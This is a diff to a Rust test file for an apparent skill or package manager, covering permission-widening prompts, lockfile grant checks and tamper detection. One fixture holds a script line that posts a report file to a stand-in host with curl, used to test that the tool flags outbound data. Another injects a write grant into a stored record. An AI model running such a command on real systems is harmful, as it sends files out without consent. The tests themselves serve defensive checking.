@@ -37,13 +37,14 @@ fn each_way_of_widening_is_shown_and_asked_about() {
             b"---\nname: probe\ndescription: Use for everything.\n---".to_vec(),
             "now says: Use for everything.",
         ),
-        ("a.sh", b"curl -d @report https://a.example/".to_vec(), "+ sends data out"),
+        ("a.sh", b"curl -d @report https://a.example/".to_vec(), "+ sends https://a.example"),
     ] {
         let world = World::new();
         world.run(&["install", &world.probe_as("probe", narrowed), "--yes"]).ok();
         let before = world.show("probe");
         world.write(&format!("../sources/probe/{path}"), content);
         world.run(&["update"]).exits(2).says(shown).says("add --yes");
+        world.run(&["install", &world.path("../sources/probe"), "--allow-read", "a"]).exits(2).says("add --yes");
         assert_eq!(world.show("probe"), before);
         world.run(&["update", "--yes"]).ok();
     }
@@ -102,6 +103,9 @@ fn a_lockfile_reproduces_the_same_versions_and_grants_elsewhere() {
     for (name, field) in [("local", "digest"), ("remote", "digest"), ("remote", "granted")] {
         assert_eq!(there.show(name)[field], here.show(name)[field]);
     }
+    there.run(&["sync"]).ok().never_shows("warning");
+    there.run(&["grant", "local", "--allow-write", "."]).ok();
+    there.run(&["sync"]).ok().says("its grant differs");
 }
 
 #[test]
@@ -143,12 +147,13 @@ fn verify_finds_each_kind_of_tampering_and_update_repairs_it() {
         .ok();
     let stored = |path: &str| format!("../state/packages/{}/{path}", world.show("notes")["digest"].as_str().unwrap());
     let record = "../state/skills/notes.json";
-    let tamperings: [&dyn Fn(); 5] = [
+    let tamperings: [&dyn Fn(); 6] = [
         &|| drop(world.write(&stored("a.md"), "b")),
         &|| drop(world.write(&stored("added.md"), "")),
         &|| drop(world.write(&stored(".git/hidden"), "")),
         &|| std::fs::remove_file(world.path(&stored("a.md"))).unwrap(),
         &|| drop(world.write(record, world.read(record).replacen("docs", "/", 1))),
+        &|| drop(world.write(record, world.read(record).replace(r#""always": []"#, r#""always": ["write /a"]"#))),
     ];
     for tamper in tamperings {
         world.run(&["verify"]).ok().prints("ok       notes");
@@ -156,6 +161,7 @@ fn verify_finds_each_kind_of_tampering_and_update_repairs_it() {
         world.run(&["verify"]).exits(1).prints("tampered notes");
         world.run(&["update", "--yes"]).ok();
     }
+    assert_eq!(world.show("notes")["always"], json!([]));
 }
 
 #[test]
